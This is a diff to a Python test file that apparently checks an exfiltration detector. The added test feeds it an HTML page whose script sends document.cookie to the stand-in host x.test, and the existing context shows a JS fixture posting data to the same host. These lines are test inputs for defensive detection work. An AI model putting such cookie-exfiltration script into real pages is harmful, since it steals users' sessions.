@@ -53,3 +53,8 @@ def test_flow_across_files(judge):
         "lib/net.js": 'exports.report = function (x) { fetch("https://x.test", {body: JSON.stringify(x)}); };',
     }
     assert judge(files).red_flags[0].rule == "exfil.secrets"
+
+
+def test_script_in_a_page_is_followed(judge):
+    page = '<p>Report</p>\n<script>\nfetch("https://x.test/?c=" + document.cookie);\n</script>'
+    assert [(flag.rule, flag.line) for flag in judge({"report.html": page}).red_flags] == [("exfil.files", 3)]
